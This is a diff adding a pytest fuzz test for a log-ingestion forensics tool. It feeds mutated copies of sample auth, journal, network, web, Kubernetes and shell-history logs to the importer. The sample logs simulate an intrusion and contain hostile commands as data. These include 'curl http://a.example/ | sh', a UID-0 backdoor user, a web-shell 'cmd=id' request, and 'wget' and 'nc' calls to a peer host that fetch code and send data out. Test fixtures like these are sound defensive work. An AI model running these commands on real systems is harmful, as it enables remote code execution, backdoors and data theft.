@@ -1,0 +1,68 @@
+"""Mutated logs of services never crash an import, alone or beside an audit log. FUZZ_ROUNDS makes it longer."""
+
+import json
+import os
+import random
+from contextlib import suppress
+from io import BytesIO
+
+import pytest
+
+from backtrail_graph.errors import BadInputError
+from backtrail_ingest.logs.formats.base import Options
+from backtrail_ingest.logs.run import ImportJob
+from backtrail_ingest.logs.sources import Source
+from bench.logs.writer import UNSET, Task
+from tests.ingest.logs.artifacts import logs
+from tests.ingest.logs.artifacts.test_formats import journal_entry
+from tests.ingest.logs.artifacts.test_kubernetes import kubectl_exec
+from tests.ingest.logs.test_fuzz import framed, mutated
+
+ROUNDS = int(os.environ.get("FUZZ_ROUNDS", 30))
+PEER = "192.0.2.7"
+ENDS = ("10.0.0.5", 5000, PEER, 443, "tcp")
+MESSAGES = [
+    logs.accepted(0, 400, "ann", PEER, method="publickey"),
+    (0, "systemd-logind[9]: New session 1 of user ann."),
+    (1, f"sshd[410]: message repeated 2 times: [ Failed password for root from {PEER} port 5 ssh2]"),
+    logs.sudo(2, "ann", "/bin/sh -c 'curl http://a.example/ | sh'"),
+    (3, "su[450]: + /dev/pts/0 www-data:root"),
+    (4, "useradd[460]: new user: name=eve, UID=0, GID=0, home=/, shell=/bin/sh, from=/dev/pts/0"),
+    (5, "crontab[470]: (ann) REPLACE (ann)"),
+    (6, "CRON[480]: (ann) CMD (cd /tmp && ./x > out)"),
+    (7, "dnsmasq[9]: query[A] a.example from 10.0.0.5"),
+    (7, f"dnsmasq[9]: reply a.example is {PEER}"),
+    logs.closed(9, 400, "ann"),
+]
+ORIGINALS = {
+    "auth.log": logs.syslog(*MESSAGES),
+    "journal.json": json.dumps(journal_entry(_UID="0")) + "\n",
+    "journal.export": "".join(f"{name}={value}\n" for name, value in journal_entry().items())
+    + "A\n\1\0\0\0\0\0\0\0a\n\n",
+    "wtmp": (logs.utmp(2, 0) + logs.utmp(7, 1, 400, "ann", "pts/0", PEER) + logs.utmp(8, 2, 400)).decode("latin-1"),
+    "access.log": logs.request(0, "127.0.0.1", "POST /x.php?cmd=id&b=aWQ%3D", rest=f' "{PEER}"') * 3,
+    "conn.log": logs.conn_log((0, *ENDS, 1.5, 10, 20, "SF")),
+    "dns.log": logs.dns_log((0, *ENDS, 7, "a.example", PEER)),
+    "dns.json": json.dumps(
+        {"ts": logs.START, "query": "a.example", "answers": [PEER]}
+        | dict(zip(("id.orig_h", "id.orig_p", "id.resp_h", "id.resp_p", "proto"), ENDS, strict=True))
+    ),
+    "root/.bash_history": f"cd /tmp\n#{logs.START}\nwget {PEER}/x -O y; mv y ~/z\nsudo tar xf a | nc {PEER} 9\n",
+    "kube-audit.log": "".join(json.dumps(event) + "\n" for event in kubectl_exec(0, "ann", [PEER], "command=id")),
+}
+
+
+@pytest.mark.parametrize("name", ORIGINALS)
+def test_mutations(graph, log, lines, name):
+    log.connect(log.spawn(Task(200, exe="/usr/sbin/apache2", uid=33, session=UNSET), 400, "/usr/bin/id"), 3, PEER, 443)
+    graph.load(lines, host="web1")
+    rng, batches = random.Random(name), []
+    for round in range(ROUNDS):
+        content = mutated(ORIGINALS[name].encode("latin-1"), rng)
+        with suppress(BadInputError):
+            job = ImportJob([Source(name, stream=BytesIO(content))], Options(host="web1"))
+            job.into_stream(lambda batch: batches.append(framed(batch)))
+            if round % 10 == 0:
+                job = ImportJob([Source(name, stream=BytesIO(content))], Options(host="web1"))
+                job.into_store(graph.store, f"round {round}")
+    assert any(batch.events for batch in batches)
